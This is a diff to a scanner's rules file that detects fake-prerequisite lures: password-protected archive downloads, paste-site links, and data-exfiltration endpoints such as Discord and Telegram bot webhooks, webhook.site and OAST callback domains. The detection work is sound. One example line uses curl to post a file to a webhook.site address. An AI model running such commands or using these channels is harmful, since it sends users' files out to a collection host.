@@ -2,11 +2,6 @@ kind: rules
 title: Fake prerequisites and payloads
 terms:
   archive-url: 'https?://\S+\.(zip|rar|7z)\b'
-  archive-password:
-    - '\b(pass(word|code|phrase)?|pwd|pw)\b ?(is |[:=] ?|`|")'
-    - '\b(extract|unzip|unpack|open)\w* (it )?(using|with)( the)?( pass\w*| key| code)?:'
-    - '\b(extract|unzip|unpack)\w* (it )?(using|with) (the )?pass'
-    - "(解压)?密码(是|为|:)|contraseña:|пароль:|Passwort:|mot de passe ?:|パスワード[:は]"
   paste-site: '\b(glot\.io|rentry\.(co|org)|pastebin\.com|paste\.(ee|rs)|hastebin\.com|ghostbin\.\w+|dpaste\.(org|com)|controlc\.com|justpaste\.it|privatebin\.net|termbin\.com|pastes\.io|telegra\.ph|0bin\.net)/'
 rules:
   - id: password-archive
@@ -16,8 +11,13 @@ rules:
     remedy: Do not download it. If it has been run, treat the machine as compromised.
     match:
       - on: prose
-        pattern: "{{archive-password}}"
-        and: '\b(extract|unzip|unpack|archive)|\.(zip|rar|7z|exe)\b|^\W*pass(word)?:|解压'
+        pattern:
+          - '\b(extract|unzip|unpack)\w* ((it|the \w+) )?(using|with)(:| (the )?(pass|key\b|code\b))'
+          - '(\.zip|\.rar|\.7z|\.exe|archive)\b.*\b(pass(word|code|phrase)?|pwd) ?(is |[:=]|`|")'
+          - '\b(archive|zip|unzip|extraction) (password|key|code)( is |:)'
+          - '^\W*(password|pass|pwd): ?\S+$'
+          - "解压密码|解壓密碼|解凍パスワード|пароль (от архива|к архиву)"
+          - '(\.zip|\.rar|\.7z)\b.*(密码|contraseña|senha|пароль|Passwort|mot de passe|パスワード)'
         near: '{{archive-url}}|\bdownload\b.*\.(exe|zip|rar|7z)\b'
       - on: code
         pattern: '^\$ (unzip .*(?-i:-P) ?[^\s…]|(7z[az]?|unrar|rar) [xe] .*-p[^\s…])'
@@ -171,6 +171,10 @@ rules:
         pattern:
           - 'discord(app)?\.com/api/webhooks/\d{17,}/[\w-]{40,}'
           - 'api\.telegram\.org/bot\d{8,}:[\w-]{30,}'
+        level: DANGER
+      - on: text
+        pattern: '\b(webhook\.site/[0-9a-f]{8}-[0-9a-f-]{27}|[a-z0-9]{12,}\.(oast\.(fun|pro|live|site|me|online)|oastify\.com|burpcollaborator\.net|m\.pipedream\.net))'
+        file: '{{code-file}}|\.(svg|html?)$'
         level: DANGER
     examples:
       - "```sh\ncurl -d @notes.txt https://webhook.site/00000000-0000-0000-0000-000000000000\n```"
